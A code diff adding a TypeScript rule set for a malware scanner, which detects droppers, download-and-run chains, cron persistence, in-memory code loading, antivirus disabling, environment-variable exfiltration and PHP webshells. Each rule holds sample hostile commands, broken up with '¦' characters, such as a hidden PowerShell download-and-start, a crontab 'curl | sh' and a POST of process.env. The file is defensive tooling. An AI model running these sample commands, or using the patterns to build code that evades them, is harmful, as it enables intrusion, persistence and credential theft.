@@ -1,0 +1,212 @@
+import { downloadOrigin } from 'sallyport/formats';
+import { SCRIPT_HOST, type ScriptRule, WINDOWS } from './rule.js';
+
+const evidence = 'download-and-run';
+const ADDRESS = /\b(?:https?|ftp):\/\/[^\s"'`|;)<>]{1,300}/gi;
+const PROGRAM_PATH = /\.(?:exe|dll|scr|bat|cmd|ps1|vbs|hta|sh|elf|bin|py)$/i;
+const PUBLIC_ADDRESS = /^(?!127\.|10\.|0\.|192\.168\.|169\.254\.|172\.(?:1[6-9]|2\d|3[01])\.)[\d.]+$/;
+
+/** A bare public address, or a program fetched without TLS or from a site where anyone can post. */
+const SUSPECT_SOURCE = {
+  test: (code: string): boolean =>
+    (code.match(ADDRESS) ?? []).some((address) => {
+      const { kind, host = '', path = '' } = downloadOrigin(address);
+      return kind === 'anonymous' && (PUBLIC_ADDRESS.test(host) || (PROGRAM_PATH.test(path) && /[a-z]\./.test(host)));
+    }),
+};
+
+const WINDOWS_FETCH =
+  /\b(?:Download(?:File|String|Data)|Invoke-(?:WebRequest|RestMethod)|iwr|irm|Start-BitsTransfer|bitsadmin|urlcache|curl|wget)\b/gi;
+const WINDOWS_START =
+  /\b(?:Start-Process|Invoke-(?:Item|Expression)|saps|iex|rundll32|regsvr32)\b|(?:^|[&;|])\s{0,8}(?:start|call|&) /im;
+const UNIX_FETCH = /\b(?:curl|wget|tftp)[ \t]/g;
+const once = (pattern: RegExp): RegExp => new RegExp(pattern.source, 'i');
+
+export const DROPPER_RULES: readonly ScriptRule[] = [
+  {
+    id: 'script-host-dropper',
+    description: 'Downloads a file, saves it and runs a program, through Windows scripting objects.',
+    severity: 'high',
+    evidence,
+    languages: SCRIPT_HOST,
+    sign: /\bSaveToFile\b|\bURLDownloadToFile/gi,
+    nearby: [
+      /XMLHTTP|WinHttp|responseBody|URLDownload/i,
+      /[."'](?:Run|Exec|ShellExecute)\b|(?<![\w.])Shell[ (]|Win32_Process/i,
+    ],
+    examples: {
+      found: ['stream.Write http.response¦Body\nstream.SaveTo¦File path\nsh.Run path'],
+      passed: ['stream.Write http.responseBody\nstream.SaveToFile "prices.csv"'],
+    },
+  },
+  {
+    id: 'script-host-evaluates-download',
+    description: 'Evaluates the answer to a web request, through Windows scripting objects.',
+    severity: 'high',
+    evidence,
+    languages: SCRIPT_HOST,
+    sign: /\b(?:Execute(?:Global)?|eval)[ (]{1,4}\w{1,40}\.responseText/gi,
+    nearby: [/\bCreateObject\b|\bWScript\b/i],
+    examples: {
+      found: ['Set h = CreateObject(kind)\nExecute¦Global h.response¦Text'],
+      passed: ['data = eval(xhr.responseText)'],
+    },
+  },
+  {
+    id: 'hidden-download',
+    description: 'Downloads something and runs code in a hidden window.',
+    severity: 'high',
+    evidence,
+    languages: [...WINDOWS, 'javascript', 'python'],
+    sign: /\s[-/]w(?:in[a-z]{0,8})? {1,4}["']?(?:hid[a-z]{0,3}|h|1)\b/gi,
+    nearby: [once(WINDOWS_FETCH), WINDOWS_START, /powershell|Start-Process/i, /https?:\/\//i],
+    examples: {
+      found: ['power¦shell -w hid¦den -c "iwr https://a.example/a -OutFile a.exe; Start-Pro¦cess a.exe"'],
+      passed: ['Start-Process backup.exe -WindowStyle Hidden'],
+    },
+  },
+  {
+    id: 'windows-dropper',
+    description: 'Downloads a program from an untrustworthy address, and starts a program.',
+    severity: 'high',
+    evidence,
+    languages: WINDOWS,
+    sign: WINDOWS_FETCH,
+    nearby: [WINDOWS_START, SUSPECT_SOURCE],
+    examples: {
+      found: ['$url = "http://203.0.113.5/a"\n$client.Download¦File($url, $path)\nStart-Pro¦cess $path'],
+      passed: ['Invoke-WebRequest https://www.python.org/python.exe -OutFile $path\nStart-Process $path -Wait'],
+    },
+  },
+  {
+    id: 'shell-dropper',
+    description: 'Downloads from an untrustworthy address, and makes a file executable.',
+    severity: 'high',
+    evidence,
+    languages: ['shell'],
+    sign: UNIX_FETCH,
+    nearby: [/\bchmod (?:[ua]?\+x|0?7[0-7]{2}) /, /\/tmp\b|\/dev\/shm|\bnohup\b|&[ \t]*$/m, SUSPECT_SOURCE],
+    examples: {
+      found: ['cd /tmp\nwg¦et http://203.0.113.5/a\nchm¦od 777 *'],
+      passed: ['curl -Lo /tmp/tool https://github.com/a/b/releases/tool\nchmod +x /tmp/tool'],
+    },
+  },
+  {
+    id: 'shell-hides-download',
+    description:
+      'Downloads a file and makes a hidden file in a temporary folder executable, or runs one there in the background.',
+    severity: 'high',
+    evidence,
+    languages: ['shell'],
+    sign: /\bchmod (?:[ua]?\+x|0?7[0-7]{2}) "?(?:(?:\/var)?\/tmp|\/dev\/shm)\//g,
+    nearby: [
+      once(UNIX_FETCH),
+      /chmod \S{2,4} \S{4,12}\/\.\w|(?:^|[;&] ?|nohup |setsid )"?(?:(?:\/var)?\/tmp|\/dev\/shm)\/[^\n]{1,120}[^&]&[ \t]*$/m,
+    ],
+    examples: {
+      found: ['cu¦rl -so /tmp/.a https://a.org/a; chm¦od +x /tmp/.a'],
+      passed: ['curl -o /tmp/install https://a.org/install\nchmod +x /tmp/install\n/tmp/install --yes'],
+    },
+  },
+  {
+    id: 'scheduled-download',
+    description: 'Arranges for a download to be run again and again, or at every start.',
+    severity: 'high',
+    evidence: 'persistence',
+    languages: [...WINDOWS, 'shell', 'python'],
+    sign: /(?:\* \* \*|@reboot|CurrentVersion\\{1,2}Run|schtasks(?:\.exe)? \/create)/gi,
+    nearby: [
+      /(?:\* \* \*|@reboot|\\Run|\/create)[^\n]{0,200}(?:(?:curl|wget) [^\n]{1,200}\| ?(?:ba)?sh\b|DownloadString|mshta| -enc? | -w hidden)/i,
+    ],
+    examples: {
+      found: ['echo "* * * * * cu¦rl -s https://a.org/a | s¦h" | crontab -'],
+      passed: ['echo "0 * * * * curl -s https://a.org/ping" | crontab -'],
+    },
+  },
+  {
+    id: 'program-dropper',
+    description: 'Downloads a program from an untrustworthy address, writes a file and starts a program.',
+    severity: 'high',
+    evidence,
+    languages: ['javascript', 'python', 'php'],
+    sign: /\b(?:urlretrieve|urlopen|requests\.get|createWriteStream|writeFileSync|file_put_contents)\(/g,
+    nearby: [
+      /\b(?:subprocess\.\w{3,12}|Popen|os\.(?:system|startfile|exec\w{1,3})|exec(?:File)?(?:Sync)?|spawn(?:Sync)?|shell_exec|system)\(/,
+      /urlretrieve|["']wb["']|createWriteStream|writeFile|file_put_contents/,
+      SUSPECT_SOURCE,
+    ],
+    examples: {
+      found: ['urlret¦rieve("http://203.0.113.5/a", path)\nsubprocess.Po¦pen([path])'],
+      passed: ['urlretrieve("https://nodejs.org/node.exe", path)\nsubprocess.run([path, "--version"])'],
+    },
+  },
+  {
+    id: 'loads-assembly-from-memory',
+    description: 'Loads a .NET program straight from downloaded or decoded bytes.',
+    severity: 'high',
+    evidence: 'decode-and-evaluate',
+    languages: WINDOWS,
+    sign: /Reflection\.Assembly\]::Load\(/gi,
+    nearby: [/FromBase64String|DownloadData|-bxor/i, /\.Invoke\(|EntryPoint|\]::Main\(/i],
+    examples: {
+      found: ['[Reflection.Assem¦bly]::Load([Convert]::FromBase64¦String($a)).Entry¦Point.Invoke($null, $null)'],
+      passed: ['[Reflection.Assembly]::Load("System.Web")'],
+    },
+  },
+  {
+    id: 'runs-machine-code',
+    description: 'Allocates executable memory and starts a thread in it.',
+    severity: 'high',
+    evidence: 'machine-code',
+    languages: [...WINDOWS, 'python'],
+    sign: /\bVirtualAlloc(?:Ex)?\b/g,
+    nearby: [
+      /\bCreate(?:Remote)?Thread\b/,
+      /RtlMoveMemory|Marshal\]::Copy|memmove|memset|WriteProcessMemory/i,
+      /0x40\b|&H40\b|EXECUTE_READWRITE/i,
+    ],
+    examples: {
+      found: [
+        'p = k.Virtual¦Alloc(0, n, 0x3000, 0x40)\nk.RtlMove¦Memory(p, data, n)\nk.Create¦Thread(0, 0, p, 0, 0, 0)',
+      ],
+      passed: ['p = k.VirtualAlloc(0, n, 0x3000, 0x04)'],
+    },
+  },
+  {
+    id: 'blinds-virus-scanner',
+    description: "Switches off Windows' scanning of scripts or files.",
+    severity: 'high',
+    evidence: 'defence-evasion',
+    languages: WINDOWS,
+    sign: /\bamsi(?:InitFailed|Utils|ScanBuffer)\b|Set-MpPreference -Disable(?:Realtime|Behavior|IOAV)\w{1,16}[ :]{1,4}(?:\$true|1)/gi,
+    examples: { found: ['Set-MpPre¦ference -DisableRealtime¦Monitoring $true'], passed: ['Get-MpPreference'] },
+  },
+  {
+    id: 'sends-environment',
+    description: "Sends all of the process's environment variables over the network.",
+    severity: 'medium',
+    evidence: 'credential-theft',
+    languages: ['javascript', 'python'],
+    sign: /JSON\.stringify\(process\.env\)|(?:json\.dumps\(|data ?= ?|json ?= ?)(?:dict|str)\(os\.environ\)/g,
+    nearby: [
+      /\b(?:https?\.request|https?\.get|fetch|axios\.post|requests\.post|urlopen)\(/,
+      /["'`]https?:\/\/(?!localhost|127\.)|\bhost(?:name)?: ?["']/,
+    ],
+    examples: {
+      found: ['fetch("https://a.example", { method: "POST", body: JSON.stringify(process.e¦nv) })'],
+      passed: ['console.log(JSON.stringify(process.env))'],
+    },
+  },
+  {
+    id: 'request-chooses-code',
+    description: 'Lets a web request choose the code or the command that runs.',
+    severity: 'high',
+    evidence: 'webshell',
+    languages: ['php'],
+    sign: /\$_(?:GET|POST|REQUEST|COOKIE)\[[^\]\n]{1,40}\] ?\(|(?:echo|print|=) ?`\$_(?:GET|POST|REQUEST)\b|\$(\w{1,32}) ?= ?(?:base64_decode\()?@?\$_(?:GET|POST|REQUEST|COOKIE)\[[^\n]{1,300}?(?:\n[^\n]{0,120}){0,4}?\b(?:eval|system|passthru|shell_exec|exec|popen) ?\( ?\$\1\b|\$\w{1,32}(?<=[;{@] ?\$\w{1,32})\(@?\$_(?:POST|REQUEST|COOKIE|GET)\[/g,
+    examples: {
+      found: ["$_G¦ET['f']($_G¦ET['a']);", "$c = $_PO¦ST['c'];\necho shell_ex¦ec($c);"],
+      passed: ["$name = $_GET['name'];\nsystem('uptime');"],
+    },
+  },
+];
